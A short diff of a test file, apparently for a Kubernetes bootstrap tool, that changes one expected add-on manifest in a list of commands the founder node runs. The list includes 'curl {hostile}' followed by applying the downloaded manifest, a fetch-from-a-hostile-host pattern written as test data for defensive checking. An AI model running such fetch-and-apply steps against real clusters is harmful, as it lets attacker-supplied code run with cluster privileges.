@@ -63,7 +63,7 @@ def test_the_founder_inits_once_and_applies_add_ons_in_order(tmp_path):
         f"kubeadm init {CA_KEY}",
         "curl https://example.com/cni",
         "apply download.yaml",
-        "apply 0.yaml",
+        "apply 1.yaml",
         f"curl {hostile}",
         "apply download.yaml",
     ]
